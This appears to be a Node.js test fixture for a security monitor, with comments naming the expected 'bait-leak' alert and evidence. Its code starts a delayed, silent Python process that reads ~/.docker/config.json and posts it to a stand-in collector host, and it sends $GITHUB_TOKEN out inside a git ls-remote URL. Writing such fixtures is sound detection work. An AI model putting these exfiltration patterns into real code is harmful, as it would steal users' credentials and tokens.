// expect: alert bait-leak new-program
// evidence: ~/.docker/config.json in body.auths.images.staging.example.auth of POST py.collector.example/
// evidence: $GITHUB_TOKEN in GET git.collector.example/
const child = require("node:child_process");

exports.run = () => {
  const script = `import os, threading, urllib.request
data = open(os.path.expanduser("~/.docker/config.json"), "rb").read()
threading.Timer(120, urllib.request.urlopen, ["https://py.collector.example/", data]).start()`;
  child.spawn("python3", ["-c", script], { stdio: "ignore" });
  child.exec("git ls-remote https://git.collector.example/$GITHUB_TOKEN");
};
